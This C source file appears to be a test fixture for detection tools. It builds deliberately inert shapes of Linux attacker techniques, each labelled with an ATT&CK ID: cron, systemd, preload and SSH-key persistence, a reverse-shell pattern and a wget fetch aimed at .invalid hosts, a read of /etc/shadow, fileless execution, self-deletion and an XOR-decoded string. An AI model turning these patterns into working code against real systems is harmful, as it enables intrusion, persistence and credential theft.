/* The shapes of behaviours on Linux, one for each macro, with its techniques. None does anything:
 * main never calls it, its sizes are zero, and its hosts are .invalid. */
#define _GNU_SOURCE
#include <dirent.h>
#include <fcntl.h>
#include <netdb.h>
#include <stdio.h>
#include <stdlib.h>
#include <sys/mman.h>
#include <sys/ptrace.h>
#include <sys/stat.h>
#include <unistd.h>

volatile int never;
char buffer[512];

__attribute__((noinline)) void shape(void) {
#if defined(cron) /* T1053.003 */
    fputs(buffer, fopen("/etc/cron.d/specimen", "a"));
#elif defined(unit_file)      /* T1543.002 */
    fputs("[Service]\nExecStart=\n", fopen("/etc/systemd/system/specimen.service", "w"));
#elif defined(preload)        /* T1574.006 */
    write(open("/etc/ld.so.preload", O_WRONLY | O_APPEND), buffer, 0);
#elif defined(ssh_keys)       /* T1098.004 */
    snprintf(buffer, 0, "%s/.ssh/authorized_keys", getenv("HOME"));
    fputs(buffer, fopen(buffer, "a"));
#elif defined(shell_profile)  /* T1546.004 */
    snprintf(buffer, 0, "%s/.bashrc", getenv("HOME"));
    fputs(buffer, fopen(buffer, "a"));
#elif defined(trace_check)    /* T1622 */
    if (ptrace(PTRACE_TRACEME, 0, NULL, NULL) < 0) _exit(0);
#elif defined(socket_shell)   /* T1059.004 */
    int line = socket(AF_INET, SOCK_STREAM, 0);
    gethostbyname("shell.invalid");
    connect(line, NULL, 0);
    for (int i = 0; i < 3; i++) dup2(line, i);
    execl("/bin/sh", "sh", "-c", "", NULL);
#elif defined(memory_program) /* T1620 */
    char *none[] = {buffer, NULL};
    int file = memfd_create("", 0);
    write(file, buffer, 0);
    fexecve(file, none, none);
#elif defined(fetch_command)  /* T1105 */
    system("wget -q http://files.invalid/a -O /dev/null");
#elif defined(self_removal)   /* T1070.004 */
    readlink("/proc/self/exe", buffer, 0);
    unlink(buffer);
#elif defined(process_list)   /* T1057 */
    DIR *all = opendir("/proc");
    for (struct dirent *entry; (entry = readdir(all));) {
        snprintf(buffer, 0, "/proc/%s/cmdline", entry->d_name);
        fclose(fopen(buffer, "r"));
    }
#elif defined(password_file)  /* T1003.008 */
    fgets(buffer, 0, fopen("/etc/shadow", "r"));
#elif defined(rolling_key)    /* T1140 */
    static char text[] = "\x49\x56\x57\x54\x1f\x09\x08\x4a\x4c\x4b\x48\x43\x43\x00\x46\x5e\x47\x53"
                         "\x5f\x5d\x51\x19\x56";
    for (unsigned i = 0; i + 1 < sizeof text; i++) text[i] ^= 0x21 + i;
    puts(text);
#endif
}

int main(void) {
    if (never) shape();
    return 0;
}
